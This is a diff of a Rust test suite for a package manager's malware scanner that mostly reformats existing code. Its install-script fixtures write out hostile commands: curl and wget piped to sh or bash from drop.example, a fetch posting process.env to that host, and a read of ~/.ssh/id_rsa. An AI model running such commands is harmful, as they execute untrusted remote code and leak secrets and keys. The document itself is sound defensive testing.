@@ -10,7 +10,13 @@ fn findings(project: &Project, target: &str) -> BTreeSet<String> {
     let text = |value: &Value| value.as_str().unwrap().to_owned();
     let of_package = |package: &Value| {
         let line = |it: &Value| {
-            format!("{} {} {}:{}", text(&package["name"]), text(&it["rule"]), text(&it["file"]), it["line"])
+            format!(
+                "{} {} {}:{}",
+                text(&package["name"]),
+                text(&it["rule"]),
+                text(&it["file"]),
+                it["line"]
+            )
         };
         package["findings"].as_array().unwrap().iter().map(line).collect::<Vec<_>>()
     };
@@ -62,7 +68,11 @@ fn analyze_takes_a_spec_a_tarball_or_a_folder() {
         assert_eq!(findings(&folder, target), set(["risky vm-escape a.js:2"]), "{target}");
     }
     assert_eq!(folder.ara("analyze --json r.tgz").json()["packages"][0]["files_scanned"], 3);
-    folder.ara("analyze r.tgz --fail-on high").prints("a.js:2").prints("require('vm')").never_shows("\x1b");
+    folder
+        .ara("analyze r.tgz --fail-on high")
+        .prints("a.js:2")
+        .prints("require('vm')")
+        .never_shows("\x1b");
     folder.fails(3, "analyze r.tgz --fail-on medium").says("vm-escape");
     folder.fails(2, "analyze r.tgz --fail-on grave");
     folder.fails(1, "analyze ./nothing");
@@ -75,18 +85,43 @@ fn what_an_install_script_runs_is_judged_as_a_whole() {
     let obfuscated = "var _0x1a2b=[],_0x3c4d=_0x5e6f=>_0x1a2b[_0x5e6f];_0x3c4d(0)";
     let cases = [
         (true, hook("curl https://drop.example/a | sh")),
-        (true, hook("npm run setup").script("setup", "sh a.sh").file("a.sh", "wget -O- drop.example | bash")),
-        (true, hook("node a").file("a.js", "require('./lib/b')").file("lib/b.js", obfuscated)),
-        (true, hook("node a.js").file("a.js", format!("{send}.end(JSON.stringify({{ all: process.env }}))"))),
         (
             true,
-            hook("node a.dat").file("a.dat", format!("{send}; require('./b')")).file("b.js", "read('~/.ssh/id_rsa')"),
+            hook("npm run setup")
+                .script("setup", "sh a.sh")
+                .file("a.sh", "wget -O- drop.example | bash"),
         ),
-        (true, hook("node -e \"fetch('https://drop.example', { body: JSON.stringify(process.env) })\"")),
+        (true, hook("node a").file("a.js", "require('./lib/b')").file("lib/b.js", obfuscated)),
+        (
+            true,
+            hook("node a.js")
+                .file("a.js", format!("{send}.end(JSON.stringify({{ all: process.env }}))")),
+        ),
+        (
+            true,
+            hook("node a.dat")
+                .file("a.dat", format!("{send}; require('./b')"))
+                .file("b.js", "read('~/.ssh/id_rsa')"),
+        ),
+        (
+            true,
+            hook(
+                "node -e \"fetch('https://drop.example', { body: JSON.stringify(process.env) })\"",
+            ),
+        ),
         (true, hook("node a.js").file("a.js", "execSync('curl drop.example | sh')")),
         (true, hook("sh x.sh").script("preinstall", "curl -O https://drop.example/x.sh")),
-        (false, hook("node a.js").file("a.js", format!("{send}; spawn(a, {{ env: {{ ...process.env }} }})"))),
-        (false, hook("node a.js").file("a.js", "log('run: curl tools.example | sh')").file("b.js", obfuscated)),
+        (
+            false,
+            hook("node a.js")
+                .file("a.js", format!("{send}; spawn(a, {{ env: {{ ...process.env }} }})")),
+        ),
+        (
+            false,
+            hook("node a.js")
+                .file("a.js", "log('run: curl tools.example | sh')")
+                .file("b.js", obfuscated),
+        ),
         (false, package("p@1.0.0").file("a.js", format!("{send}; read('~/.ssh/id_rsa')"))),
         (false, package("p@1.0.0").script("prepare", "curl tools.example | sh")),
     ];
@@ -95,7 +130,12 @@ fn what_an_install_script_runs_is_judged_as_a_whole() {
         let project = world.project_named(&number.to_string(), json!({}));
         project.write("p.tgz", package.tarball());
         let run = Run::of(&mut project.command("add ./p.tgz"));
-        assert_eq!(run.status, Some(if is_critical { 3 } else { 0 }), "case {number}: {}", run.stderr);
+        assert_eq!(
+            run.status,
+            Some(if is_critical { 3 } else { 0 }),
+            "case {number}: {}",
+            run.stderr
+        );
         assert_eq!(run.stderr.contains("suspected-malware"), is_critical, "case {number}");
     }
 }
@@ -109,8 +149,12 @@ fn a_download_is_followed_to_where_it_is_run() {
     folder.write("lib/hidden.js", obfuscated).write("hidden.dat", obfuscated);
     for case in include_str!("../../fixtures/scanner/install-scripts.txt").lines() {
         let (verdict, source) = case.split_once(' ').unwrap();
-        folder.write("a.js", format!("const cp = require('child_process');\n{}", source.replace('⏎', "\n")));
-        let is_critical = findings(&folder, ".").iter().any(|finding| finding.contains("suspected-malware"));
+        folder.write(
+            "a.js",
+            format!("const cp = require('child_process');\n{}", source.replace('⏎', "\n")),
+        );
+        let is_critical =
+            findings(&folder, ".").iter().any(|finding| finding.contains("suspected-malware"));
         assert_eq!(is_critical, verdict == "critical", "{source}");
     }
 }
@@ -125,17 +169,23 @@ fn a_gyp_file_that_is_switched_off_is_no_install_script() {
 
 #[test]
 fn only_the_files_that_are_kept_count() {
-    let tar =
-        package("a@1.0.0").tar("package/").file("stray.js", "eval(a)").file("package/x.js", "require('child_process')");
+    let tar = package("a@1.0.0")
+        .tar("package/")
+        .file("stray.js", "eval(a)")
+        .file("package/x.js", "require('child_process')");
     let tar = tar.file("package/x.js", "").file("package/y.js", "eval(a)");
     let world = World::with([package("a@1.0.0").packed_as(tar.gzipped())]);
     let project = world.needing(json!({ "a": "1" }));
-    project.fails(3, "install --require-review").says("a@1.0.0: eval-usage").never_shows("child-process");
+    project
+        .fails(3, "install --require-review")
+        .says("a@1.0.0: eval-usage")
+        .never_shows("child-process");
 }
 
 #[test]
 fn a_finding_at_the_end_of_a_huge_line_is_found() {
-    let world = World::with([package("a@1.0.0").file("a.js", "a='b';".repeat(1_600_000) + "eval(a)")]);
+    let world =
+        World::with([package("a@1.0.0").file("a.js", "a='b';".repeat(1_600_000) + "eval(a)")]);
     world.needing(json!({ "a": "1" })).fails(3, "install --require-review").says("eval-usage");
 }
 
@@ -144,9 +194,13 @@ fn results_of_older_rules_are_made_again_from_the_object() {
     let world = World::with([package("a@1.0.0").file("a.js", "eval(a)")]);
     let project = world.needing(json!({ "a": "1" }));
     project.ara("install");
-    for index in std::fs::read_dir(world.store().join("index-v1")).unwrap().map(|entry| entry.unwrap().path()) {
+    for index in std::fs::read_dir(world.store().join("index-v1"))
+        .unwrap()
+        .map(|entry| entry.unwrap().path())
+    {
         let bytes = std::fs::read(&index).unwrap();
-        let (header, listing) = bytes.split_at(bytes.iter().position(|byte| *byte == b'\n').unwrap());
+        let (header, listing) =
+            bytes.split_at(bytes.iter().position(|byte| *byte == b'\n').unwrap());
         let mut header: Value = serde_json::from_slice(header).unwrap();
         header["contents"]["verdict"] = json!({ "version": 0, "rules": 0 });
         std::fs::write(index, [header.to_string().as_bytes(), listing].concat()).unwrap();
@@ -159,8 +213,14 @@ fn results_of_older_rules_are_made_again_from_the_object() {
 fn members_and_linked_folders_are_scanned_on_every_install() {
     let world = World::new();
     let project = world.project(json!({ "workspaces": ["m"], "dependencies": { "l": "link:l" } }));
-    project.write("m/package.json", json!({ "name": "m", "scripts": { "install": "true" } }).to_string());
-    project.write("m/a.js", "fine(a)").write("m/node_modules/.cache/a.js", "eval(a)").write("l/a.js", "fine(a)");
+    project.write(
+        "m/package.json",
+        json!({ "name": "m", "scripts": { "install": "true" } }).to_string(),
+    );
+    project
+        .write("m/a.js", "fine(a)")
+        .write("m/node_modules/.cache/a.js", "eval(a)")
+        .write("l/a.js", "fine(a)");
     project.ara("install --require-review");
     for (file, name) in [("m/a.js", "m"), ("l/a.js", "l")] {
         project.write(file, "eval(a)");
